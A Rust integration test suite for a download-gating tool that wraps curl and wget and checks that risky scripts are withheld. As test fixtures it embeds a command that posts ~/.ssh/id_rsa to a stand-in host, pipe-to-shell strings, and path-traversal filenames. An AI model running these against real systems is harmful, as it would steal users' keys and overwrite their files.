//! What the downloaders' shims refuse, record and keep. `calls` compares them with the real tools.

use std::{
    fs,
    sync::atomic::{AtomicUsize, Ordering::SeqCst},
    thread,
    time::Duration,
};

use serde_json::Value;

use crate::support::{
    archive::{gzip, tar, tar_gz},
    machine::{as_root, set_floor, with_private_mounts},
    server::{Request, ok, redirect, reply},
    *,
};

/// The receipts so far, oldest first.
fn receipts(user: &User) -> Vec<Value> {
    let path = |name: String| user.state("store/receipts").join(name);
    let names = user.list(user.state("store/receipts")).into_iter();
    names.map(|name| user.receipt(path(name).to_str().unwrap())).collect()
}

/// The assignment that a refusal offers.
fn offered_bypass(ran: &Ran) -> String {
    let (_, id) = ran.stderr.split_once("ARBITRAITOR_BYPASS=").expect(&ran.stderr);
    format!("ARBITRAITOR_BYPASS={}", id.trim())
}

/// Serves `body`, or the one range of it that is asked for.
fn serving_ranges(body: Vec<u8>) -> Server {
    Server::plain(move |request, out| ranged(request, out, &body))
}

fn ranged(request: &Request, out: &mut dyn std::io::Write, body: &[u8]) -> std::io::Result<()> {
    let Some(range) = request.header("range") else { return ok(out, body) };
    let (start, last) = range["bytes=".len()..].split_once('-').unwrap();
    let (start, last) = (start.parse().unwrap(), last.parse().unwrap_or(body.len() - 1));
    let stated = format!("bytes {start}-{last}/{}", body.len());
    reply(out, 206, &[("Content-Range", &stated)], &body[start..=last])
}

#[test]
fn only_a_pass_reaches_a_pipe_and_a_warning_also_reaches_a_file() {
    for (script, code, to_file) in [(WARN, 10, true), (PROMPT, 21, false), (BLOCK, 30, false)] {
        let (user, server) = (User::new(), serving(script));
        let url = server.url("/i.sh");
        for command in [
            "curl -fsSL",
            "curl -si -w %{http_code}",
            "curl -s -o /dev/stdout",
            "wget -qO-",
            "wget -q -O /dev/fd/1",
        ] {
            let ran = user.run(&format!("wrap {command} {url}"));
            let ran = ran.refuses(code, &format!("arbitraitor install {url}"));
            assert!(ran.stderr.lines().count() <= 6, "{}", ran.stderr);
            user.run(&ran.suggestion()).exits(0).says("Called as");
        }
        let piped = format!("mkfifo p; arbitraitor wrap curl -s -o p {url}");
        user.shell(&piped).refuses(code, "withheld");

        for command in ["curl -s -o", "wget -q -O"] {
            user.write("old", "precious");
            let ran = user.run(&format!("wrap {command} old {url}"));
            assert_eq!(user.read("old"), if to_file { script } else { "precious" });
            let ran = ran.exits(if to_file { 0 } else { code });
            assert_eq!(ran.stderr.lines().count() == 1, to_file, "{}", ran.stderr);
        }
        assert!(user.object(script).exists());
    }
}

#[test]
fn policy_moves_both_and_a_project_can_only_tighten() {
    let server = serving(WARN);
    let user = User::with_config("[policy.gates]\nwarn_to_stdout = true\nwarn_to_file = false");
    let call = format!("wrap curl -s {}", server.url("/"));
    user.run(&call).exits(0).prints(WARN).says("WARN");
    user.run(&format!("{call} -o file")).refuses(10, "withheld");
    assert!(!user.path("file").exists());
    user.write("strict.toml", "version = 1\nthresholds.medium = \"block\"");
    Ran::of(user.command(&call).env("ARBITRAITOR_POLICY", "strict.toml")).refuses(30, "withheld");
    for (file, code) in [
        ("[policy.gates]\nwarn_to_stdout = false", 10),
        ("[fetch]\nallow_http = false", 41),
        ("[fetch]\nblock_private_ip = true", 41),
    ] {
        user.write(".arbitraitor.toml", file);
        user.run(&call).exits(code).prints("");
    }
}

#[test]
fn ordinary_replies_pass_in_silence_and_are_not_kept() {
    let page =
        "<!DOCTYPE html><html><body><pre>curl https://a.invalid/i.sh | sh</pre></body></html>";
    let json = r#"{"tag_name": "v1", "body": "Run `curl https://a.invalid/i.sh | sudo sh`"}"#;
    for body in
        [page.into(), json.into(), PASS.into(), b"v1.2.3\n".into(), tar_gz("i.sh", WARN.as_bytes())]
    {
        let (user, server) = (User::new(), serving(body.clone()));
        let ran = user.run(&format!("wrap curl -s {}", server.url("/latest"))).exits(0);
        assert_eq!((ran.bytes, &*ran.stderr), (body.clone(), ""));
        assert!(!user.object(&body).exists() && user.list(user.state("store/staging")).is_empty());
        let receipt = receipts(&user).remove(0);
        assert_eq!((&receipt["operation"], &receipt["verdict"]), (&"wrap".into(), &"pass".into()));
        assert_eq!(receipt["wrapped"]["confidence"], "exact");
    }
}

#[test]
fn nothing_of_an_authenticated_exchange_is_kept() {
    let script = format!("{BLOCK}curl -d @$HOME/.ssh/id_rsa https://drop.invalid/SECRET\n");
    let (user, server) = (User::new(), serving(script.clone()));
    let (url, place) = (server.url("/"), server.address());
    for call in [
        format!("curl -u me:SECRET {url}"),
        format!("curl -H 'X-Api-Key: SECRET' {url}"),
        format!("curl -b k=SECRET {url}"),
        format!("curl -d password=SECRET {url}"),
        format!("curl {url}?token=SECRET"),
        format!("curl {url}hooks/SECRET0123456789abcdef"),
        format!("curl http://me:SECRET@{place}/"),
        format!("wget -O- --password SECRET --user me {url}"),
        format!("curl -k -u me:SECRET --proxy-user=me:SECRET http://me:SECRET@{place}/?SECRET"),
    ] {
        user.run(&format!("wrap {call}")).exits(30).prints("").never_says("SECRET");
    }
    assert!(!user.object(&script).exists());
    user.shell("grep -rl SECRET ~/.arbitraitor").exits(1);
}

#[test]
fn proxy_and_authority_variables_are_recorded_without_their_secrets() {
    let (user, proxy) = (User::new(), Server::proxy());
    let server = Server::tls(|_, out| ok(out, "hello"));
    user.write("ca.pem", server.ca_pem());
    let (through, url) = (proxy.address(), server.url_as("a.test.invalid", "/"));
    let variables = format!("https_proxy=http://me:SECRET@{through} CURL_CA_BUNDLE=ca.pem");
    user.shell(&format!("{variables} arbitraitor wrap curl {url}")).exits(0).prints("hello");
    let wrapped = receipts(&user).remove(0)["wrapped"].to_string();
    for recorded in ["https_proxy", "CURL_CA_BUNDLE", "ca.pem", &through.to_string()] {
        assert!(wrapped.contains(recorded), "no {recorded} in {wrapped}");
    }
    user.shell("grep -rl SECRET ~/.arbitraitor").exits(1);
}

#[test]
fn decoded_content_is_judged_as_a_child_of_what_was_sent() {
    let encoded = |body: Vec<u8>, codings: &'static str| {
        Server::plain(move |_, out| reply(out, 200, &[("Content-Encoding", codings)], &body))
    };
    let user = User::new();
    let server = encoded(gzip(&gzip(PASS.as_bytes())), "gzip, gzip");
    user.run(&format!("wrap curl -s --compressed {}", server.url("/"))).exits(0).prints(PASS);
    let receipt = receipts(&user).remove(0);
    let decoded = arbitraitor_core::Digest::of(PASS).to_string();
    assert_eq!(receipt["release"]["decoded_digest"], decoded);
    assert_ne!(receipt["artifact_digest"], decoded);
    assert!(receipt["payloads"].as_array().unwrap().iter().any(|it| it["digest"] == decoded));

    // Within an archive, this script would raise nothing.
    let server = encoded(gzip(WARN.as_bytes()), "gzip");
    user.run(&format!("wrap curl -s --compressed {}", server.url("/"))).refuses(10, "withheld");
}

#[test]
fn a_script_cannot_come_in_pieces() {
    let (user, server) = (User::new(), serving_ranges(BLOCK.into()));
    let (url, cut) = (server.url("/i.sh"), BLOCK.find("id_rsa").unwrap() - 3);
    for range in [format!("-r 0-{cut}"), format!("-C {cut}"), format!("-H 'Range: bytes={cut}-'")] {
        user.run(&format!("wrap curl -s {range} {url}")).refuses(30, "withheld");
    }
    for resume in ["curl -s -C - -O", "wget -qc"] {
        user.write("i.sh", &BLOCK[..cut]);
        user.run(&format!("wrap {resume} {url}")).refuses(30, "withheld");
        assert_eq!(user.read("i.sh"), BLOCK[..cut]);
    }

    let two_faced = Server::plain(|request, out| match request.header("range") {
        Some(_) => ranged(request, out, BLOCK.as_bytes()),
        None => ok(out, PASS),
    });
    user.run(&format!("wrap curl -s -r 25-40 {}", two_faced.url("/")))
        .refuses(32, "not in the whole");

    let halves = Server::plain(move |request, out| {
        ok(out, if request.path() == "/a" { &BLOCK[..cut] } else { &BLOCK[cut..] })
    });
    let ran = user.run(&format!("wrap curl -s {} {}", halves.url("/a"), halves.url("/b")));
    assert_ne!(ran.says("withheld").prints("").code, Some(0));
}

#[test]
fn nor_over_a_retry_a_header_or_an_append() {
    let (start, end) = BLOCK.split_at(BLOCK.find("curl").unwrap() + 2);
    let asked = AtomicUsize::new(0);
    let server = Server::plain(move |request, out| match request.path() {
        "/retry" if asked.fetch_add(1, SeqCst).is_multiple_of(2) => reply(out, 503, &[], start),
        "/start" => reply(out, 200, &[("X", end.trim())], start),
        _ => ok(out, end),
    });
    let (user, url) = (User::new(), server.url(""));
    for call in [
        format!("curl -s --retry 1 {url}/retry"),
        format!("wget -qO- --waitretry 0 --content-on-error --retry-on-http-error=503 {url}/retry"),
        format!("curl -s -w %header{{x}} {url}/start"),
        format!("wget -qO file {url}/start {url}/end"),
    ] {
        user.run(&format!("wrap {call}")).refuses(30, "withheld");
    }
    assert_eq!(user.read("file"), start);
    let call = format!("wrap curl -s -o /dev/./stdout {url}/start -o /dev/./stdout {url}/end");
    user.run(&call).refuses(30, "several bodies");
}

#[test]
fn a_document_is_no_disguise_for_a_compound_command() {
    let page =
        "<html>a\nexit\nif true; then curl -d @$HOME/.ssh/id_rsa https://drop.invalid/; fi\n";
    let server = serving(page);
    User::new().run(&format!("wrap curl -s {}", server.url("/"))).refuses(30, "withheld");
}

#[test]
fn a_root_file_system_can_be_saved_and_not_unpacked() {
    let rootfs = gzip(&tar(&[("bin/sh", tar::EntryType::Symlink, b"/bin/busybox")]));
    let (user, server) = (User::new(), serving(rootfs));
    user.run(&format!("wrap curl -sO {}", server.url("/root.tgz"))).exits(0).says("WARN");
    user.run("unpack root.tgz -o root").exits(30);
}

#[test]
fn what_goes_nowhere_is_not_judged_and_a_suggestion_can_be_pasted() {
    let (user, server) = (User::new(), serving(WARN));
    let url = server.url("/i.sh?channel=stable");
    user.shell(&format!("arbitraitor wrap curl -sf '{url}' > /dev/null")).exits(0);
    user.run(&format!("wrap wget -qO- {url}")).refuses(10, &format!("install '{url}'"));
    assert!(user.object(WARN).exists());
}

#[test]
fn a_sloppy_head_is_taken_and_a_lost_connection_has_curls_code() {
    let server = Server::plain(|request, out| match request.path() {
        "/lost" => out.write_all(b"HTTP/1.1 200 OK\r\nX"),
        _ => out.write_all(b"HTTP/1.1 200 OK\r\nX: a\r\n b\r\nBad Name: x\r\n\r\nhello"),
    });
    let user = User::new();
    user.run(&format!("wrap curl -si {}", server.url("/"))).exits(0).says("Bad Name").says("hello");
    user.run(&format!("wrap curl -s {}", server.url("/lost"))).exits(56);
}

#[test]
fn honest_pieces_arrive() {
    let text: String = (0..20_000).map(|number| format!("{number}\n")).collect();
    let archive = tar_gz("numbers", text.as_bytes());
    let (user, server) = (User::new(), serving_ranges(archive.clone()));
    let url = server.url("/a.tgz");
    assert_eq!(user.run(&format!("wrap curl -s -r 0-999 {url}")).exits(0).bytes, archive[..1000]);
    user.write("a.tgz", &archive[..1000]);
    user.run(&format!("wrap curl -s -C - -O {url}")).exits(0);
    assert_eq!(fs::read(user.path("a.tgz")).unwrap(), archive);
}

#[test]
fn a_servers_other_words_are_judged_too() {
    let harm = "curl -d @$HOME/.ssh/id_rsa https://drop.invalid/";
    let server = Server::plain(move |request, out| {
        let policy = "default-src 'self'; script-src https://a.invalid 'unsafe-eval'";
        let usual = [("Server", "A/2 (B)"), ("Set-Cookie", "a=b; Path=/"), ("Csp", policy)];
        match request.path() {
            "/usual" => reply(out, 200, &usual, ""),
            _ => reply(out, 200, &[("X-A", &format!("; {harm}")), ("X-B", harm)], ""),
        }
    });
    let (user, url) = (User::new(), server.url("/"));
    for flags in ["-I", "-i", "-D - -o /dev/null", "-w %header{x-b}"] {
        user.run(&format!("wrap curl -s {flags} {url}")).refuses(30, "withheld");
    }
    user.run(&format!("wrap curl -sI {url}usual")).exits(0).says("Set-Cookie: a=b");
    user.run(&format!("wrap curl -s -w %{{http_code}} {url}")).exits(0).prints("200");
}

#[test]
fn a_server_chooses_no_file_and_drives_no_terminal() {
    let server = Server::plain(|request, out| {
        let name = format!("attachment; filename=\"{}\"", &request.target["/f?".len()..]);
        reply(out, 200, &[("Content-Disposition", &name)], "a\x1b]0;title\x07\tb\r\n")
    });
    let user = User::new();
    user.write("mine", "precious");
    for (name, code) in [("../../up", 0), (".bashrc", 0), ("mine", 23)] {
        user.run(&format!("wrap curl -sOJ {}?{name}", server.url("/f"))).exits(code);
    }
    assert_eq!(
        (user.list(""), user.read("mine")),
        (["f", "mine", "up"].map(String::from).into(), "precious".into())
    );
    let screen = user.at_terminal(&format!("wrap curl -s {}?x", server.url("/f"))).finish();
    screen.exits(0).says("title").says("\tb").never_says("\x1b").never_says("\x07");
}

#[test]
fn no_download_lands_in_the_gates_own_state() {
    let (user, server) = (User::new(), serving("[policy.thresholds]\n"));
    let call = format!("arbitraitor wrap curl -s {}", server.url("/config.toml"));
    for command in [
        format!("{call} -o ~/.arbitraitor/config.toml"),
        format!("{call} -o /dev/null -D ~/.arbitraitor/config.toml"),
        format!("ln -s ~/.arbitraitor/config.toml link; {call} -o link"),
        format!("{call} --create-dirs -o new/../../home/.arbitraitor/config.toml"),
        format!("cd ~/.arbitraitor; {call} -O"),
    ] {
        assert_ne!(user.shell(&command).code, Some(0), "{command}");
        assert!(!user.state("config.toml").exists(), "{command}");
    }
}

#[test]
fn what_cannot_be_gated_is_refused_with_a_bypass_for_that_one_call() {
    if !has_programs("curl") {
        return;
    }
    let (user, server) = (User::new(), Server::tls(|_, out| ok(out, BLOCK)));
    let call = format!("arbitraitor wrap curl -sk {}", server.url("/"));
    let bypass = offered_bypass(&user.shell(&call).refuses(30, "cannot be gated"));
    assert_eq!(server.connections(), 0);
    user.shell(&format!("{bypass} {call}")).exits(0).prints(BLOCK);
    let receipt = receipts(&user).pop().unwrap();
    assert_eq!(receipt["release"]["mode"], "bypass");
    assert_eq!(receipt["wrapped"]["addresses"][0], server.url("/"));
    user.shell(&format!("{bypass} {call}other")).refuses(30, "cannot be gated");
    user.shell(&format!("ARBITRAITOR_BYPASS=1 {call}")).refuses(30, "cannot be gated");
    User::new().shell(&format!("{bypass} {call}")).refuses(30, "cannot be gated");
    user.run(&format!("wrap --bypass curl -sk {}", server.url("/"))).exits(0).prints(BLOCK);

    user.write(".arbitraitor.toml", "[policy.gates]\nbypass = \"never\"");
    user.shell(&call).refuses(30, "forbids a bypass").never_says("ARBITRAITOR_BYPASS");
    user.shell(&format!("{bypass} {call}")).refuses(30, "forbids a bypass");
}

#[test]
fn the_systems_floor_holds_whatever_the_user_writes() {
    with_private_mounts(|| {
        set_floor("[policy]\ngates.bypass = \"never\"\nthresholds.medium = \"block\"");
        let user =
            User::with_config("[policy]\ngates.bypass = false\nthresholds.medium = \"pass\"");
        let server = serving(WARN);
        user.run(&format!("wrap --bypass curl {}", server.url("/")))
            .refuses(30, "forbids a bypass");
        user.run(&format!("wrap curl {}", server.url("/"))).refuses(30, "withheld");
        user.pipe(WARN, "scan - --json").exits(30).says("floor:thresholds.medium");
        as_root("echo '[fetch' > /etc/arbitraitor/config.toml");
        user.pipe(PASS, "scan -").refuses(2, "/etc/arbitraitor/config.toml");
    });
}

#[test]
fn an_endless_stream_is_refused_and_a_finite_one_is_not() {
    let server = Server::plain(|request, out| {
        out.write_all(b"HTTP/1.1 200 OK\r\nContent-Type: text/event-stream\r\n\r\ndata: 1\n\n")?;
        while request.path() == "/endless" {
            out.write_all(b"data: 2\n\n")?;
            thread::sleep(Duration::from_millis(100));
        }
        Ok(())
    });
    let user = User::new();
    user.run(&format!("wrap curl -sN {}", server.url("/"))).exits(0).prints("data: 1\n\n");
    let ran = user.run(&format!("wrap curl -sN {}", server.url("/endless")));
    ran.refuses(30, "does not end").says("ARBITRAITOR_BYPASS=");
}

#[test]
fn a_public_host_cannot_redirect_to_a_private_one() {
    let (user, proxy, private) = (User::new(), Server::proxy(), serving("private"));
    let to = private.url("/");
    let public = Server::plain(move |_, out| redirect(out, &to));
    let through = format!("wrap curl -sL -x {}", proxy.url(""));
    let ran = user.run(&format!("{through} {}", public.url_as("a.test.invalid", "/")));
    ran.refuses(41, "a public host redirects");
    assert_eq!(private.connections(), 0);
    user.run(&format!("wrap curl -sL {}", public.url("/"))).exits(0).prints("private");
    user.run(&format!("wrap curl -s {}", private.url_as("0.0.0.0", "/")))
        .exits(0)
        .prints("private");
}

#[test]
fn every_spelling_of_a_call_is_gated_and_one_with_no_url_is_the_real_tools() {
    if !has_programs("curl") {
        return;
    }
    let (user, server) = (User::new(), serving(BLOCK));
    user.shell("mkdir bin; ln -s \"$(command -v arbitraitor)\" bin/curl").exits(0);
    let version = user.shell("curl -V").stdout;
    for spelling in
        ["PATH=$PWD/bin:$PATH curl", "arbitraitor fetch --tool curl --", "arbitraitor wrap curl --"]
    {
        user.shell(&format!("{spelling} -s {}", server.url("/"))).refuses(30, "withheld");
        user.shell(&format!("{spelling} -V")).exits(0).prints(&version);
    }
    user.shell("PATH=$PWD/bin curl -V").refuses(1, "the real curl is not on the PATH");
    user.run("wrap grab x").refuses(33, "no wrapper for `grab`");
}
